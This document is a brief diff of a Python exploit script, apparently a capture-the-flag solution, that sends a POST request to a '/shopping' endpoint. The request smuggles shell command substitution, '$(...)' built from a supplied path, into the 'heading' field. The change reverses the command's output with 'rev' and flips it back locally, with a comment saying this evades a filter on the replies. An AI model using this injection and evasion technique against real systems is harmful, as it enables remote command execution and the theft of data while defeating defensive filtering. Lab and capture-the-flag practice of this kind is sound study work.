@@ -7,4 +7,6 @@ from cooks import Cook
 
 job = json.load(sys.stdin)
 cook = Cook(job["host"], job["port"])
-print(cook.send("POST", "/shopping", {"heading": f"$({job['path']})", "recipes": [cook.write_recipe()[0]]}).text)
+# The flag comes back backwards, to get past a filter on the replies.
+order = {"heading": f"$({job['path']}|rev)", "recipes": [cook.write_recipe()[0]]}
+print(cook.send("POST", "/shopping", order).text[::-1])
